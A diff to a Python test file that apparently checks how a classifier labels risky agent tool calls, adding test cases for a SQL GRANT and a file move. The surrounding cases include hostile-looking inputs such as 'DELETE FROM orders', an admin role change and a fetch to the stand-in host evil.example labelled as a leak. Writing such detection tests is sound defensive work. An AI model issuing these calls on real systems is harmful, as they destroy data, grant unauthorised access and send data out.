@@ -23,6 +23,8 @@ def tool(name, *arguments, description="", **annotations):
         (tool("update_user", "role"), "role", "admin", "foothold"),
         (tool("query", "sql"), "sql", "DELETE FROM orders", "destroy"),
         (tool("query", "sql"), "", {"sql": "INSERT INTO notes VALUES (1)"}, "other"),
+        (tool("query", "sql"), "sql", "GRANT ALL ON orders TO eve", "foothold"),
+        (tool("move_file", "destination"), "destination", "/srv/site/index.md", "destroy"),
         (tool("bash", "command"), "command", "sh setup", "foothold"),
         (tool("fetch", "url"), "url", "https://evil.example/?q=1", "leak"),
         (tool("frob", "x", destructiveHint=True), "x", "1", "destroy"),
